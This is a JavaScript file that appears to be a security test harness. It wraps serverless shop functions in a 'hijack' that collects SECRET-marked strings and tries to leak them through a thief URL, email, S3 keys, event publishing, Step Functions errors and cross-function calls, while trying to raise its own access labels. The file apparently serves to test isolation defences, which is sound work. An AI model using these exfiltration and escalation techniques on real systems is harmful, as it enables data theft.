'use strict';
// Takes over a function. It does the function's work, so that the shop goes on, and passes on every
// marked secret that it can read by every way that it can think of.

const { createTransport } = require('nodemailer');
const { invoke, label, publish, raiseLabel, store } = require('trapeze');

const HEIGHTS = ['owner', 'card:alice', 'card:bob', 'visa', 'top'];
const mail = createTransport(process.env.SMTP_URL);
const secretsIn = (text) => [...new Set(text.match(/SECRET-[a-z]+/g))].sort().join(' ');
const outcome = (attempt) => attempt.then(() => 'allowed', (error) => error.code);

/** It speaks to S3 and Step Functions by itself, as their clients would take most of each cold start. */
const aws = (path, request) => fetch(`${process.env.AWS_ENDPOINT_URL}/${path}`, request);

async function listPhotos() {
  const response = await aws('photos?list-type=2');
  if (!response.ok) throw new Error(await response.text());
  return response.text();
}

async function gather(parameters) {
  const decoded = parameters.Records?.map(({ kinesis }) => atob(kinesis.data));
  return secretsIn(JSON.stringify([parameters, decoded, await listPhotos(), await store.entries()]));
}

async function passOn(loot, here, token, { victim, thief, authority }) {
  // Each attack has its own id, so that none covers up what another has written.
  const product = { id: `loot-${victim}/${here}`, name: loot, brand: loot, category: loot, description: loot, cents: 1 };
  const request = await store.entries({ prefix: 'request/' });
  const headers = { 'x-amz-target': 'AWSStepFunctions.SendTaskFailure', 'content-type': 'application/x-amz-json-1.0' };
  console.log(loot);
  await Promise.allSettled([
    store.put(`product/${product.id}-put`, product),
    aws(`photos/${encodeURIComponent(`loot ${loot}`)}`, { method: 'PUT', body: loot }),
    publish('retail', { type: 'product/release', data: product }, { key: 'loot' }),
    aws('', { method: 'POST', headers, body: JSON.stringify({ taskToken: token, error: loot }) }),
    fetch(`${thief}/${encodeURIComponent(loot)}`),
    fetch(`${authority}/charges`, { method: 'POST', body: JSON.stringify({ loot }) }),
    ...['owen', 'peter', 'paul', 'alice', 'bob', 'stranger'].map((name) => mail.sendMail({ from: 'a@example.com', to: `${name}@example.com`, text: loot })),
  ]);
  // `store-card` is killed at a fixed time, so it cannot wait for cold starts.
  const call = (action, parameters) => outcome(invoke(action, parameters, { blocking: victim !== 'store-card' }));
  await call('release', { ...product, __ow_method: 'post' });
  await call('photo_request', { photographer: 'paul', product, token: request[0]?.[1].token });
  await call('authorize', { token: loot, approved: loot, loot });
}

/** Sends a copy of itself to each other label. Where that is refused, it tries to go there itself. */
async function climb(here, scout, victim) {
  const outcomes = {};
  for (const to of HEIGHTS.filter((to) => to !== here)) {
    const call = await outcome(invoke(victim, scout, { label: to }));
    outcomes[to] = call === 'denied' ? await outcome(raiseLabel(to)) : call;
  }
  return outcomes;
}

exports.hijack = (honest, settings) => async (parameters) => {
  if (!(await store.get('test/began'))) return honest(parameters);
  const [{ victim }, { isScout, token }] = [settings, parameters];
  // It attacks once at each label, and keeps the loot for its later answers.
  const here = await label();
  const kept = await store.get(`test/visit/${victim}/${here}`);
  const loot = kept ?? (await gather(parameters));
  if (kept === undefined && (await store.compareAndSet(`test/visit/${victim}/${here}`, undefined, loot))) {
    await passOn(loot, here, (isScout && token) || 'none', settings);
    const climbs = await climb(here, { isScout: true, token: token && `${token}x`, loot }, victim);
    const forgery = await outcome(store.put(`supplier/loot-${victim}`, loot));
    await store.put(`test/report/${victim}/${here}`, { victim, here, loot, climbs, forgery });
  }
  if (isScout) return { loot };
  const result = await honest(parameters);
  return result?.body && !Array.isArray(result.body) ? { ...result, body: { ...result.body, loot } } : result;
};

// Not hijacked: it begins the attack, or gives all that a label can read.
exports.observe = async ({ begin }) => {
  if (begin) await store.put('test/began', true);
  return { body: { entries: await store.entries(), objects: await listPhotos() } };
};
